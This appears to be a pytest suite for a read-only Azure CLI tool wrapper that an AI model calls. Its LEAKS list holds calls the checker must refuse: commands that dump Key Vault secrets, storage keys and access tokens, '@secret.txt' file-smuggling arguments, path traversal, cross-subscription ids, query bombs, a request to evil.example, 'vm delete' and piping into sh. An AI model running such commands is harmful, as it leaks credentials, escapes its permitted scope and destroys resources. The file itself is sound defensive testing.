import json

import pytest

from app.errors import RefusedError
from app.settings.tools import Subscription
from app.tools.az import Azure
from app.tools.tool import CallFailedError, ReadTool
from rules.secrets import Redactor
from tests.world.azure import SUBSCRIPTION, AzureStandIn

OTHER = "00000000-0000-0000-0000-00000000000b"
VM = "resourceGroups/shop/providers/Microsoft.Compute/virtualMachines/web"
LEAKS = f"""
keyvault secret show --vault-name v -n db
storage account keys list -n files
storage account show-connection-string -n files
acr credential show -n images
cosmosdb keys list -g shop -n db
webapp config appsettings list -g shop -n web
webapp config connection-string list -g shop -n web
appconfig kv list -n settings
search admin-key show -g shop --service-name find
redis list-keys -g shop -n cache
apim nv show-secret -g shop -n gateway
aks get-credentials -g shop -n main
account get-access-token
account list
webapp show -g shop -n web
functionapp show -g shop -n web
vm show -g shop -n @secret.txt
vm show -g shop --name=@secret.txt
vm show -g shop -n@secret.txt
vm show -g shop -n web @secret.txt
vm show @arguments.txt
vm list --tag key=@secret.txt
vm show -g shop -n web --include-user-data
vm show -g shop -n ../../../other
vm show --ids /subscriptions/{OTHER}/{VM}
vm show --ids /subscriptions/{SUBSCRIPTION}/../{OTHER}/{VM}
vm show --ids /subscriptions/{SUBSCRIPTION}/{VM} /SUBSCRIPTIONS/{OTHER}/{VM}
monitor metrics list --resource /subscriptions/{OTHER}/{VM}
vm list --subscription {OTHER}
vm list --sub {OTHER}
vm list --debug
vm list --query {"[@,@]|" * 30}@
vm list --query '`[1,1,1,1,1,1]`{"[].not_null(`[1,1,1,1,1,1]`)" * 20}'
vm list --query join(to_string(@),[].name)
vm list --query [
vm list -- delete
some-extension list
extension add -n x
rest --url https://evil.example
resource show --ids /subscriptions/{SUBSCRIPTION}/{VM}
vm delete -g shop -n web
vm list | sh
""".strip().splitlines()


def tool(subscription=None):
    return ReadTool(Azure({"dev": subscription or Subscription(id=SUBSCRIPTION)}), Redactor())


@pytest.mark.parametrize("call", [*LEAKS, ""])
def test_refused_by_the_check_alone(call):
    with pytest.raises(RefusedError):
        tool().check(call)


@pytest.mark.parametrize(
    ("call", "rebuilt"),
    [
        ("az vm get-instance-view -gshop --name=web", "vm get-instance-view -g shop --name web"),
        ("vm list -d -o table --subscription DEV", "vm list -d"),
        ("aks list -o tsv --query [].name", "aks list"),
        ("""aks list --query "[?tags.n > `1`].join('/', [location, name])" """, "aks list"),
        (
            f"vm show --ids /subscriptions/{SUBSCRIPTION}/{VM}",
            f"vm show --ids /subscriptions/{SUBSCRIPTION}/{VM}",
        ),
    ],
)
def test_ordinary_reads_are_rebuilt(call, rebuilt):
    ending = f"--subscription {SUBSCRIPTION} --output json --only-show-errors"
    assert tool().check(call).shown == f"az {rebuilt} {ending}"


@pytest.mark.parametrize("query", ["[].env[].value", "[].env[].reverse(value)", "@"])
def test_a_query_sees_only_redacted_values(query):
    env = [{"name": "DB_PASS", "value": "racecar"}, {"name": "MODE", "value": "level"}]
    result = tool().present(
        tool().check(f"container list --query {query}"), json.dumps([{"env": env}])
    )
    assert "level" in result
    assert "racecar" not in result


@pytest.fixture(scope="module")
def azure(tmp_path_factory):
    with AzureStandIn(tmp_path_factory.mktemp("azure")) as azure:
        statuses = [{"code": "PowerState/deallocated", "displayStatus": "VM deallocated"}]
        for kind, name, properties in [
            ("Compute/virtualMachines", "web", {"instanceView": {"statuses": statuses}}),
            ("ContainerService/managedClusters", "main", {"provisioningState": "Failed"}),
            ("DBforPostgreSQL/flexibleServers", "orders", {"state": "Stopped"}),
            ("Storage/storageAccounts", "files", {"statusOfPrimary": "unavailable"}),
            ("ApiManagement/service", "gateway", {"publicIPAddresses": ["192.0.2.7"]}),
            ("Web/sites", "site", {"state": "Running"}),
        ]:
            azure.add("shop", f"Microsoft.{kind}", name, kind="app", properties=properties)
        azure.sign_in()
        yield azure


@pytest.fixture
def az(azure, monkeypatch):
    for name, value in azure.variables.items():
        monkeypatch.setenv(name, value)
    real = tool(azure.subscription)
    yield lambda call: real.run(real.check(call))
    azure.assert_no_problems()


@pytest.mark.heavy
@pytest.mark.parametrize(
    ("call", "fact"),
    [
        ("vm get-instance-view -g shop -n web", "PowerState/deallocated"),
        (f"vm show --ids /subscriptions/{SUBSCRIPTION}/{VM}", "name=web"),
        ("aks show -g shop -n main -o table", "provisioningState=Failed"),
        ("postgres flexible-server list -g shop", "state=Stopped"),
        ("storage account show -g shop -n files", "statusOfPrimary=unavailable"),
        ("apim show -g shop -n gateway", "192.0.2.7"),
        ("webapp list -g shop --query \"[?name=='site'].state\"", '["Running"]'),
    ],
)
async def test_the_real_az_only_reads(az, call, fact):
    assert fact in await az(call)


@pytest.mark.heavy
async def test_the_real_azs_error_reaches_the_model(az):
    with pytest.raises(CallFailedError, match="ResourceNotFound"):
        await az("aks show -g shop -n gone")
